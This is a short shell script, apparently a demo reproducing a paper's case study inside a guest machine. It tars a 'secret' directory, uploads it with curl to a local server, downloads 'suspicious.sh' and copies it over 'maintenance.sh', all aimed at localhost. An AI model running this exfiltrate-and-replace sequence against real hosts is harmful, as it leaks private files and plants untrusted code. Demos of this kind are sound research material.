#!/bin/sh
# The paper's case study, on files and a server that the demo has made inside the guest.
set -e
cd /tmp/demo
tar -cf secret.tar secret
curl -fsS --upload-file secret.tar http://127.0.0.1:8080/
curl -fsS --output suspicious.sh http://127.0.0.1:8080/suspicious.sh
cp suspicious.sh maintenance.sh
